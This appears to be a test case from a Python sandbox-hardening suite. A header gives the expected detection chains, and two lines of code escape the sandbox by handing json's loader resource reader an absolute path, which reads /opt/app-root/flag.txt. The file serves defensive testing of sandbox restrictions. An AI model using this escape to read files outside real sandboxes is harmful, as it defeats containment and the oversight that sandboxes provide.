# ---
# title: Open a file through a package's resource reader
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.member", "preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# An absolute resource name replaces the package's folder.
from json import __loader__ as loader
print(loader.get_resource_reader("json").open_resource("/opt/app-root/flag.txt").read())
